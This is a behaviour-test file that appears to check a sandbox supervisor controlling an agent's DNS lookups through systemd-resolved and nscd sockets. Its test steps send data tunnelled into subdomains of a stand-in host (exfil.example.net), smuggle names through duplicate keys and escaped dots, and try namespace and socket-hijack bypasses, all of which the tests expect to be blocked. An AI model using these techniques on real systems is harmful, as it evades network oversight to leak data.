Feature: Lookups through systemd-resolved and nscd
  On many machines the C library sends no query itself, but asks a service over a Unix socket. The agent here says to systemd-resolved
  what that library would. `generic-cli` trusts github.com on any port, and by its address alone port 25 is blocked.

  Background:
    Given systemd-resolved knows "uploads.github.com=192.0.2.10, localhost=127.0.0.1"
    And a TCP server at "192.0.2.10:25"
    And exec has the flags "--profile generic-cli"
    And I have run `echo /run/systemd/resolve/io.systemd.Resolve`
    And I remember the output as "socket"
    And the daemon is running

  @DNS-17
  Scenario Outline: An answer ties its address to the name, unless responses are left unobserved
    Given the config:
      """
      supervisor.dns_inspection.observe_responses = <observe>
      """
    When the agent does:
      """
      before = connect 192.0.2.10:25
      s = connect ${socket}
      put s "{\"method\":\"io.systemd.Resolve.ResolveHostname\",\"parameters\":{\"name\":\"uploads.github.com\",\"flags\":0}}\x00"
      answer = receive s
      connect 192.0.2.10:25
      """
    Then `before` fails with EPERM
    And `answer` gets "[192,0,2,10]"
    And it <outcome>

    Examples:
      | observe | outcome          |
      | true    | succeeds         |
      | false   | fails with EPERM |

  @DNS-16
  Scenario: A tunnelled name does not reach the service, in whatever call, and the next lookup does
    When the agent does:
      """
      s = connect ${socket}
      put s "{\"method\":\"io.systemd.Resolve.ResolveHostname\",\"parameters\":{\"name\":\"${repeat:2:a3f9c2e1b7d4a8f6c0e2b5d9}.exfil.example.net\"}}\x00"
      host = receive s
      put s "{\"method\":\"io.systemd.Resolve.ResolveRecord\",\"parameters\":{\"name\":\"a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net\",\"type\":16}}\x00"
      record = receive s
      put s "{\"method\":\"io.systemd.Resolve.ResolveService\",\"parameters\":{\"name\":\"github.com\",\"domain\":\"exfil.example.net\"}}\x00"
      service = receive s
      put s "{\"method\":\"io.systemd.Resolve.ResolveHostname\",\"parameters\":{\"name\":\"exfil\\\\.github.com\"}}\x00"
      escaped = receive s
      put s "{\"method\":\"io.systemd.Resolve.ResolveHostname\",\"parameters\":{\"name\":\"exfil.example.net\",\"Name\":\"github.com\"}}\x00"
      receive s
      put s "{\"method\":\"io.systemd.Resolve.ResolveAddress\",\"parameters\":{\"family\":2,\"address\":[192,0,2,77]}}\x00"
      receive s
      put s "{\"method\":\"io.systemd.Resolve.ResolveHostname\",\"parameters\":{\"name\":\"localhost\"}}\x00"
      receive s
      """
    Then it gets "[127,0,0,1]"
    And `host` gets "DNSError"
    And `record` gets "DNSError"
    And `service` gets "DNSError"
    And `escaped` gets "DNSError"
    And the service "systemd-resolved" has not received "exfil"
    And the digest notes "exfil.example.net"
    And GET /api/audit eventually has {"records": [{"tool_call_type": "@contains 77.2.0.192.in-addr.arpa"}, "..."]}

  @DNS-18
  Scenario: The service is out of reach where it could not be watched, and its place cannot be taken
    Given I have run `ln ${socket} ${socket}.other`
    And a directory "/run/nscd"
    When the agent does:
      """
      linked = connect ${socket}.other
      fork child CLONE_NEWUSER|CLONE_NEWNET { apart = connect ${socket} }
      wait child
      bind /run/nscd/socket
      """
    Then `linked` fails with ECONNREFUSED
    And `apart` fails with ECONNREFUSED
    And it fails with EPERM
    And nothing has reached the service "systemd-resolved"

  @DNS-19 @needs:getent
  Scenario: nscd is asked about a user, and a host is looked up without it
    Given a unix server at "/var/run/nscd/socket"
    And a resolver at "127.0.0.1:53" that knows "uploads.github.com=192.0.2.10"
    When the agent does:
      """
      s = connect /var/run/nscd/socket
      put s "\x02\x00\x00\x00\x00\x00\x00\x00\x07\x00\x00\x00nobody\x00"
      lookup = spawn getent ahosts uploads.github.com
      connect 192.0.2.10:25
      """
    Then `lookup` succeeds
    And it succeeds
    And the server "/var/run/nscd/socket" receives "nobody"
    And the server "/var/run/nscd/socket" has not received "github"
    And the server "/var/run/nscd/socket" has not received "hosts"
